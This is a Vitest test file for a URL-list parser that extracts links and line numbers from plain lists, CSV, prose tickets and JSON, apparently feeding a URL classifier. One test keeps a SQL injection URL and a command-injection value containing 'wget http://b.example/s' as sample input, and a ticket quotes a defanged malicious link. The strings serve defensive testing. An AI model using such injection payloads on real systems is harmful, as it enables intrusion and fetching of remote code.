import { gzipSync } from "node:zlib";
import fc from "fast-check";
import { describe, expect, test } from "vitest";
import { MAX_LINE_LENGTH } from "../limits";
import { entriesOf, listing } from "../test-files";
import { splitLines } from "./lines";

describe("a list", () => {
  const list = "https://a.example/x\n\nb.example\n";

  test.each([
    ["as it is", list],
    ["with Windows line ends", list.replaceAll("\n", "\r\n")],
    ["with old Mac line ends", list.replaceAll("\n", "\r")],
    ["with a byte-order mark", `\ufeff${list}`],
    ["in UTF-16", Buffer.from(`\ufeff${list}`, "utf16le")],
    ["gzipped", gzipSync(list)],
  ])("is read %s", async (_, content) => {
    expect(await listing(content)).toEqual(["1 https://a.example/x", "3 b.example"]);
  });

  test.each(["list.txt", "stdin"])("is never split at a comma or a semicolon in %s", async (name) => {
    const urls = [
      "https://maps.example/@52.5,13.4",
      "https://a.example/p;id=1,size:",
      "b.example/w_9,https://c.example/",
    ];
    expect(await listing(urls.join("\n"), name)).toEqual(urls.map((url, index) => `${index + 1} ${url}`));
  });

  test("is not made a table by a bad line with a comma", async () => {
    expect(await listing("a.example/1,2\nno, bad\nb.example/3,4")).toEqual([
      "1 a.example/1,2",
      "2 no, bad",
      "3 b.example/3,4",
    ]);
  });

  test("is not split at a URL's comma under a heading, quoted or not", async () => {
    const csv = 'Reported this week\nURL\nhttps://a.example/1,2\n"https://b.example/?q=""3,4"""';
    expect(await listing(csv, "a.csv")).toEqual(["3 https://a.example/1,2", '4 https://b.example/?q="3,4"']);
  });

  test("keeps the spaces of an attack, and drops a note", async () => {
    const lines = [
      "https://a.example/?id=1' OR 1=1 -- -",
      "/run?x=; wget http://b.example/s",
      "c.example/a # new",
      "d.example e.example",
    ];
    expect(await listing(lines.join("\n"))).toEqual([
      `1 ${lines[0]}`,
      `2 ${lines[1]}`,
      "3 c.example/a",
      "4 d.example",
      "4 e.example",
    ]);
  });

  test("passes a bad line on for the classifier to refuse, and counts the lines that are no items", async () => {
    expect(await entriesOf("# a feed\nSeen today:\nnot a url\n192.0.2.7\n\nb.example")).toMatchObject([
      { passed: "comment" },
      { passed: "heading" },
      { source: { line: 3 }, submission: { url: "not a url" } },
      { source: { line: 4 }, submission: { url: "192.0.2.7" } },
      { passed: "blank" },
      { source: { line: 6 }, submission: { url: "b.example" } },
    ]);
  });

  test("has the links of a comment judged, and words that stick to a host taken off", async () => {
    expect(await listing("# from a.example\nhttps://b.example查看\nc.example")).toEqual([
      ...["1 a.example", "2 https://b.example", "3 c.example"],
    ]);
  });

  test("goes on after a line that is too long", async () => {
    const content = `a.example\n${"x".repeat(MAX_LINE_LENGTH + 1)}\nb.example`;
    expect(await listing(content)).toEqual(["1 a.example", "2 !bad-row", "3 b.example"]);
  });
});

describe("prose", () => {
  test("gives its links with their lines, and no error for a line without one", async () => {
    const ticket =
      "From: Help desk\nSubject: Odd mail\nOn 3.4.2026, a user opened hxxp://bad[.]example/a,\nthen report.pdf, and b.example/c.\nThanks";
    expect(await listing(ticket)).toEqual(["3 hxxp://bad[.]example/a", "4 b.example/c"]);
  });

  test("has a request judged that it quotes from a log", async () => {
    const ticket = 'We saw this\nin the night:\n192.0.2.1:4000 "GET /?id=1 HTTP/1.1"\nPlease\nhave a look.';
    expect(await listing(ticket)).toEqual(["3 /?id=1"]);
  });

  test.each(["", "\n\n", "Nothing to see here."])("without any URL is an error: %j", async (text) => {
    expect(await listing(text)).toEqual(["!no-url-found"]);
  });
});

describe("JSON", () => {
  const value = { found: ["a.example/?x=1&y=2", { note: "Opened\nhttps://b.example/x\nat noon", "host.id": 7 }] };

  test.each([
    ["on one line", JSON.stringify(value).replace("&", "\\u0026")],
    ["indented", JSON.stringify(value, null, 2)],
    ["with escaped slashes", JSON.stringify(value).replaceAll("/", "\\/")],
    ["as lines", `{}\n${JSON.stringify(value)}`],
  ])("gives the links of its strings and their paths, %s", async (_, json) => {
    expect((await entriesOf(json)).filter((entry) => "source" in entry)).toMatchObject([
      { source: { column: "found[0]" }, submission: { url: "a.example/?x=1&y=2" } },
      { source: { column: "found[1].note" }, submission: { url: "https://b.example/x" } },
    ]);
  });

  test.each(['["https://a.example/x","https://b.example/y",]', "['https://a.example/x', 'https://b.example/y']"])(
    "that is malformed is still not one URL: %s",
    async (text) => expect(await listing(text)).toEqual(["1 https://a.example/x", "1 https://b.example/y"]),
  );

  test("that is cut short gives what it has, and says so", async () => {
    expect(await listing('[\n"a.example",\n"b.exam')).toEqual(["2 a.example", "!unreadable-file"]);
  });
});

test("lines are the same wherever the chunks end", async () => {
  const chunks = fc.array(fc.string({ unit: fc.constantFrom("a", "\r", "\n"), minLength: 1 }));
  const property = fc.asyncProperty(chunks, async (pieces) => {
    const lines = [];
    const stream = (async function* () {
      yield* pieces;
    })();
    for await (const { text } of splitLines(stream)) lines.push(text);
    expect(lines).toEqual(
      `${pieces.join("")}`.split(/\r\n|\r|\n/).filter((text, at, all) => text || at < all.length - 1),
    );
  });
  await fc.assert(property, { seed: 1 });
});
